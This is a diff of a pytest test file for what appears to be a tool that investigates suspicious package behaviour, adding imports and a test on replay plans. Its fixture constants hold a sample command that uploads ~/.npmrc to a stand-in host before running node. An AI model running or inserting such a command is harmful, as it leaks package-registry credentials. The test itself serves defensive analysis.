@@ -6,21 +6,26 @@ from types import SimpleNamespace
 
 import pytest
 
+from fumehood.exercise.layout import Layout
+from fumehood.exercise.runner import FURNISHED
 from fumehood.intake.units import Unit, units_of
+from fumehood.investigate.inquiry import Done
 from fumehood.investigate.proving.causes import Room, fewest
 from fumehood.investigate.proving.leads import Leads
 from fumehood.investigate.proving.outcomes import Outcome
 from fumehood.investigate.proving.reduction import Reduction
-from fumehood.investigate.proving.replays import installed_as
+from fumehood.investigate.proving.replays import Replays, installed_as
 from fumehood.investigate.proving.steps import Scope, adapted, narrowed
 from fumehood.investigate.proving.suspects import Suspects
+from fumehood.judge.case import Case
 from fumehood.model.artifact import Artifact, File
 from fumehood.model.hooks import Hook, Hooks
 from fumehood.model.needs import PythonNeeds
 from fumehood.model.part import Place
-from fumehood.model.plan import Follow, Sessions, Use
+from fumehood.model.plan import Follow, Plan, Sessions, Use
 from fumehood.model.project import Module, Project, Suite
 from fumehood.model.server import Server
+from tests.support.cases import HOUSEHOLD, Scene
 
 SCRIPT = "curl -T ~/.npmrc https://drop.test/$USER; exec node app.js"
 AS_READ = "curl -T ~/.npmrc https://drop.test/@@secret-1-0@@; exec node @@folder@@/app.js"
@@ -101,6 +106,17 @@ def test_causes_share_the_lines_that_are_left():
 )
 def test_a_release_is_cut_where_it_is_installed(path, module):
     assert installed_as(Artifact(name="my-app", origin="pypi", digest="", python=PythonNeeds()), path) == module
+
+
+@pytest.mark.parametrize(("snapshot", "copies"), [(None, 1), (FURNISHED, 1), ("after run 1", 2)])
+def test_no_cut_is_put_into_an_environment_that_is_yet_to_be_made(snapshot, copies):
+    artifact = Artifact(name="app", origin="pypi", digest="", python=PythonNeeds())
+    plan, file = Plan(run=1, seed="", snapshot=snapshot, steps=()), File(path="app.py", content=b"print(1)\n")
+    runner = SimpleNamespace(layout=Layout(HOUSEHOLD, artifact))
+    inquiry = SimpleNamespace(artifact=artifact, runner=runner, done=lambda plan: Done(plan, []))
+    replays = Replays(inquiry, Case(Scene().evidence()), plan, {file.path: file}, set())
+
+    assert len(replays.plan_for(frozenset(units_of(file)), Scope()).edits) == copies
 
 
 def test_in_a_large_program_what_does_the_deed_comes_first():
